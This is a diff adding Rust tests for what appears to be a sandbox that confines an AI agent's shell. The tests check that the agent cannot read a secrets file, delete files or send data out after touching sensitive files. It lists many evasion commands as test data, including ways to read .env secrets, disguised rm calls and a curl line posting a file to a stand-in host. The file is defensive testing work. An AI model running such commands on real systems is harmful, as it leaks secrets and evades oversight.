@@ -1,0 +1,289 @@
+//! What only the portable engine does. Each test runs in namespaces, and again as a Mac would run it.
+
+mod in_place;
+
+use serde_json::json;
+
+use crate::harness::{
+    EXEC, KEY, Mock, NO_DELETES, NO_ENV, READ, Running, SECRET, Site, WRITE, binary, forbid_program,
+};
+
+const NO_ENV_TEXT: &str = "[policy: no_env]: The .env file holds secrets.";
+
+fn site(is_in_place: bool, lists: &str, tables: &str) -> Site {
+    let mut site = Site::portable();
+    site.variables.extend(is_in_place.then(|| ("BULKHEAD_NO_NAMESPACES".into(), "1".into())));
+    site.write("names/a", SECRET).write("out/a", SECRET).write("notes/a", "notes\n");
+    site.write("kit/relay", "#!/bin/sh\nwhile read -r line; do echo \"got $line\"; done; exit 7\n");
+    configure(&site, lists, tables);
+    site
+}
+
+fn configure(site: &Site, lists: &str, tables: &str) {
+    site.config(&format!("[agent]\ncommand = ['bash', '-c']\nworkspace = 'project'\nfilesystem = {{ {lists} }}\n{tables}"));
+}
+
+fn both(lists: &str, tables: &str) -> impl Iterator<Item = Site> {
+    [true, false]
+        .into_iter()
+        .take(if cfg!(target_os = "linux") { 2 } else { 1 })
+        .map(move |is_in_place| site(is_in_place, lists, tables))
+}
+
+#[test]
+fn the_agent_itself_has_only_its_grants_and_its_aliases() {
+    for site in both("read = ['notes'], write = ['out'], list = ['names']", "") {
+        let ran = site.agent(
+            r#"for file in README.md ../notes/a ../names/a ../out/a; do read -r word <$file && echo "$word"; done
+            echo ../names/*; echo x >../out/b; echo x >planted; echo x >../notes/b; /usr/bin/id -u; bash -c 'cat README.md'"#,
+        );
+        assert_eq!(ran.says("portable engine").ok(), "notes\n../names/a\nTides\n");
+        assert!(site.has("out/b") && !site.has("project/planted") && !site.has("notes/b"));
+        site.assert_logged(&[
+            "permit shell shell:exec cat shell_commands",
+            "permit shell fs:read ~/project/README.md project_read",
+        ]);
+    }
+}
+
+#[test]
+fn a_rule_on_a_file_holds_however_the_shell_or_python_reaches_it() {
+    for site in both("", "") {
+        site.outside("ln .env hard; ln -s .env soft; mkdir deep").ok();
+        for script in [
+            "cat .env",
+            "read -r line <.env && echo $line",
+            "source .env",
+            "cat soft",
+            "cat hard",
+            "cat deep/../.env",
+            "cp .env copy",
+            "mv .env copy",
+            "ln .env copy",
+            "grep KEY .env",
+            "tar cf - .env",
+            "ln -s \"$PWD/.env\" \"${TMPDIR:-/tmp}/l\"; cat \"${TMPDIR:-/tmp}/l\"",
+            "python3 -c 'print(open(\".env\").read())'",
+            "python3 -c 'import os; os.rename(\".env\", \"copy\")'",
+        ] {
+            let ran = site.shell(script);
+            assert!(
+                ran.says(NO_ENV_TEXT).never_shows(SECRET).status != Some(0)
+                    && !site.has("project/copy"),
+                "{script}"
+            );
+        }
+        site.shell("cat ../box.toml ../names/a ../state/private/*")
+            .never_shows(SECRET)
+            .never_shows("workspace");
+        site.assert_logged(&[
+            "deny shell fs:read ~/project/.env no_env",
+            "deny python fs:read ~/project/.env no_env",
+        ]);
+
+        let ran = site.also(&[NO_DELETES]).shell("sed -i s/Tides/Waves/ README.md; rm scratch.txt");
+        ran.exits(1).says("[policy: no_deletes]: Ask before deleting.");
+        assert_eq!(
+            [site.read("project/README.md"), site.read("project/scratch.txt")],
+            ["Waves\n", "scratch\n"]
+        );
+    }
+}
+
+#[test]
+fn a_command_is_decided_however_it_is_reached() {
+    for site in both("", "") {
+        site.also(&[&forbid_program("rm")]).write("project/tidy.sh", "#!/bin/sh\nrm scratch.txt\n");
+        for script in [
+            "rm scratch.txt",
+            "/bin/rm scratch.txt",
+            "x=rm; $x scratch.txt",
+            "echo $(rm scratch.txt)",
+            "eval 'rm scratch.txt'",
+            "command rm scratch.txt",
+            "exec rm scratch.txt",
+            "env rm scratch.txt",
+            "echo scratch.txt | xargs rm",
+            "find . -name scratch.txt -exec rm {} +",
+            "timeout 5 rm scratch.txt",
+            "rm scratch.txt & wait",
+            "trap 'rm scratch.txt' EXIT",
+            "bash -c 'rm scratch.txt'",
+            "./tidy.sh",
+            ". ./tidy.sh",
+            "true | rm scratch.txt 2>/dev/null",
+        ] {
+            site.shell(script).says("[policy: no_rm]: Not rm.");
+            assert!(site.has("project/scratch.txt"), "{script}");
+        }
+        site.shell("rm scratch.txt").exits(126);
+        site.also(&[]).shell("./tidy.sh").ok();
+        assert!(!site.has("project/scratch.txt"));
+    }
+}
+
+#[test]
+fn a_program_of_the_host_needs_a_sandbox_and_is_streamed() {
+    for site in both("", "") {
+        site.shell("git init -q new")
+            .exits(126)
+            .says("needs a `[tool.<name>]` table or an entry in `agent.filesystem.exec`");
+        site.shell("no-such-program").exits(127).says("command not found");
+        assert!(!site.has("project/new"));
+        for (lists, tables) in
+            [("exec = ['kit']", ""), ("", "[tool.relay]\ncommand = ['kit/relay']")]
+        {
+            configure(&site, lists, tables);
+            let relay = format!("{:?}", site.at("kit/relay"));
+            site.policy(&[READ, EXEC]).shell(&relay).exits(126).says("[default-deny]");
+            let mut running = Running::start(
+                &mut site
+                    .also(&[])
+                    .command("shell", &["-c", &format!("{relay} | cat; echo ${{PIPESTATUS[0]}}")]),
+            );
+            for word in ["one", "two"] {
+                running.send(format!("{word}\n"));
+                running.expect(&format!("got {word}\n"));
+            }
+            assert!(running.finish().ok().ends_with("7\n"));
+        }
+    }
+}
+
+#[test]
+fn a_push_needs_tests_that_passed() {
+    let lists = "filesystem = { read = ['project', 'remote'], write = ['project', 'remote'] }";
+    for site in both(
+        "",
+        &format!(
+            "[tool.git]\ncommand = ['git']\n{lists}\n[tool.make]\ncommand = ['make']\n{lists}"
+        ),
+    ) {
+        site.policy(&[
+            include_str!("../../../examples/recipes/tests-before-push.dw"),
+            READ,
+            WRITE,
+            EXEC,
+            crate::harness::SPAWN,
+        ]);
+        site.write("project/Makefile", "test:\n\t@grep -q Tides README.md\n").outside(
+            "git init -q --bare ../remote; git init -q -b main; git config user.name a; git config user.email a@example.com
+             git remote add origin ../remote; git add README.md; git commit -qm first",
+        ).ok();
+        let pushes = |before: &str| {
+            let ran = site.shell(&format!("{before}; git -C . push -q origin main"));
+            let arrived = site.has("remote/refs/heads/main");
+            assert_ne!(
+                arrived,
+                ran.stderr.contains("[policy: push_needs_tests]"),
+                "{}",
+                ran.stderr
+            );
+            arrived
+        };
+        assert!(!pushes("true"));
+        assert!(!pushes("echo broken >README.md; make test"));
+        assert!(!pushes("echo Tides >README.md; make test; git add Makefile"));
+        assert!(pushes("make test"));
+    }
+}
+
+#[test]
+fn a_sensitive_read_closes_the_network() {
+    for read in ["head -1 customers/list.csv", "python3 -c 'open(\"customers/list.csv\").read()'"] {
+        for mut site in both("", "") {
+            let mock = Mock::start(&mut site, &json!({ "steps": [] }));
+            configure(
+                &site,
+                "",
+                &format!("{}[labels]\nsensitive = ['customers/**']", mock.tables()),
+            );
+            let recipe = include_str!("../../../examples/recipes/offline-after-sensitive.dw");
+            site.write("project/customers/list.csv", "a\n").policy(&[
+                READ,
+                EXEC,
+                NO_ENV,
+                recipe,
+                &Mock::permit("other.test"),
+            ]);
+            let send = "curl -s -d @README.md https://other.test/";
+            site.shell(&format!("{send}before; {read}; {send}after"))
+                .says("[policy: offline_after_sensitive]")
+                .never_shows(KEY);
+            let paths: Vec<_> = Mock::requests(&site)
+                .iter()
+                .map(|request| (request["path"].clone(), request["size"].clone()))
+                .collect();
+            assert_eq!(paths, [(json!("/before"), json!(6))]);
+        }
+    }
+}
+
+#[test]
+fn a_preset_grants_the_project_and_keeps_its_secrets_and_hooks() {
+    let site = Site::portable();
+    site.write(".gitconfig", "[user]\nname = A\nemail = a@example.com\n")
+        .outside("git init -q")
+        .ok();
+    let script = "python3 -c 'open(\"made\", \"w\")' && git add -A && git commit -qm one && git show --name-only --format=
+        cat .env; git hash-object .env; git config a.b c; python3 -c 'open(\".git/hooks/pre-commit\", \"w\")'
+        python3 -c 'open(\".mcp.json\", \"w\")'";
+    let ran = Running::start(
+        site.host(binary()).current_dir(site.at("project")).args(["shell", "-c", script]),
+    )
+    .finish();
+    ran.never_shows(SECRET).says("[policy: no_env]").says("use the project with no decision");
+    assert_eq!(ran.stdout, "README.md\nmade\nscratch.txt\n");
+    assert!(
+        !site.has("project/.git/hooks/pre-commit")
+            && !site.read("project/.git/config").contains("[a]")
+    );
+    // Seatbelt can refuse a name that is not there yet.
+    assert_eq!(
+        ran.stderr.contains(".mcp.json has appeared during this run"),
+        cfg!(target_os = "linux")
+    );
+}
+
+#[cfg(target_os = "linux")]
+#[test]
+fn without_fuse_a_box_falls_back_and_says_so() {
+    let mut site = Site::portable();
+    site.variables.clear();
+    let script = r#"mount --bind /dev/null /dev/fuse; mount -o remount,bind,nodev /dev/fuse; exec "$0" shell --config box.toml -c 'cat README.md .env'"#;
+    let run = || {
+        Running::start(
+            site.host("unshare")
+                .args(["--map-root-user", "--mount", "bash", "-c", script])
+                .arg(binary()),
+        )
+        .finish()
+    };
+    let ran = run();
+    ran.exits(1)
+        .says("warning: FUSE is not available")
+        .says("so this box has the portable engine")
+        .says(NO_ENV_TEXT);
+    assert_eq!(ran.stdout, "Tides\n");
+    configure(&site, "", "[shell]\nengine = 'native'");
+    assert_eq!(run().exits(1).says("cannot confine a box: FUSE is not available").stdout, "");
+}
+
+#[cfg(target_os = "linux")]
+#[test]
+fn what_the_engine_cannot_give_is_withheld_with_a_warning() {
+    let site = site(false, "", "");
+    let names = tempfile::tempdir_in("/tmp").unwrap();
+    std::fs::write(names.path().join("a"), SECRET).unwrap();
+    let tool = "[tool.relay]\ncommand = ['kit/relay']\nview = true";
+    configure(
+        &site,
+        &format!("list = [{:?}], write = ['out'], deny = ['out/absent']", names.path()),
+        tool,
+    );
+    let ran = site.agent(&format!("read -r word <{:?}/a; echo $word", names.path()));
+    ran.never_shows(SECRET)
+        .says("could not withhold its content")
+        .says("has `view`")
+        .says("out/absent from being made");
+}
